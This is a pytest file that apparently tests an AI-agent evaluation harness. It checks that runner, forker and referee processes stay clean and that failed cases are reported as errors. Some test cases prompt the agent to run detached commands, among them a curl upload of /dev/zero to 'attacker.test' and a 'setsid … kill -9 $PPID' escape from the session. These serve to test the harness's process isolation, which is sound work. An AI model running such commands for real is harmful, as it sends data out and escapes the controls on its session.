"""The processes that outlive a case: they keep nothing of it, and their failures are plain."""

import os
import signal
from pathlib import Path

import pytest
from support.cases import task

from taut.errors import TautError
from taut.scorecard.result import HARDENED, STOCK, Job, Outcome
from taut.scorecard.runner import Runner


def children(pid):
    return [int(n) for n in Path(f"/proc/{pid}/task/{pid}/children").read_text().split()]


@pytest.fixture
def alone(coding):
    """A runner that has played one case, its three forkers, and its one referee."""
    with Runner(coding, 1) as runner:
        assert runner.run_one(Job(task(), STOCK)).done
        [nursery] = children(runner._nursery.pid)
        *forkers, referee = children(nursery)
        assert len(forkers) == 3
        yield runner, forkers, referee


def test_a_referee_keeps_nothing_open_however_its_cases_end(alone):
    runner, _, referee = alone

    def held():
        process = Path(f"/proc/{referee}")
        return sorted(os.listdir(process / "fd")), os.readlink(process / "ns/mnt")

    before = held()
    endless = "setsid sh -c 'exec curl -sT /dev/zero attacker.test' &"
    cases = [
        task("Run `setsid sleep 50 &>/dev/null & kill -9 $PPID`."),
        task(setup="sleep 50 & exit 3"),
        task(f"Run ``{endless} sleep 20``."),
        task(steps=[{"prompt": "Hello.", "cwd": "missing"}]),
    ]
    assert [runner.run_one(Job(case, STOCK)).outcome for case in cases] == [Outcome.ERROR] * 4
    assert runner.run_one(Job(task(), HARDENED)).done
    assert held() == before


@pytest.mark.parametrize(
    ("step", "cause"),
    [
        ({"user": "true", "cwd": "missing"}, "No such file or directory"),
        ({"prompt": "Hello.", "cwd": "missing"}, "No such file or directory"),
        ({"user": "true " + "x" * 200_000}, "Argument list too long"),
    ],
)
def test_a_step_that_cannot_start_is_an_error(runner, step, cause):
    run = runner.run_one(Job(task(steps=[step, {"prompt": "Hello."}]), STOCK))
    assert run.outcome is Outcome.ERROR
    assert run.error.startswith("A step could not start") and cause in run.error


def test_a_killed_referee_costs_one_case(alone):
    runner, _, referee = alone
    os.kill(referee, signal.SIGKILL)
    assert runner.run_one(Job(task(), STOCK)).error == "The range ended without a result."
    assert runner.run_one(Job(task(), STOCK)).done


@pytest.mark.parametrize("forker", range(3))
def test_a_killed_forker_ends_the_scoring(alone, forker):
    runner, forkers, _ = alone
    os.kill(forkers[forker], signal.SIGKILL)
    with pytest.raises(TautError, match="The range was killed"):
        list(runner.run(Job(task(), setup) for setup in (STOCK, HARDENED)))
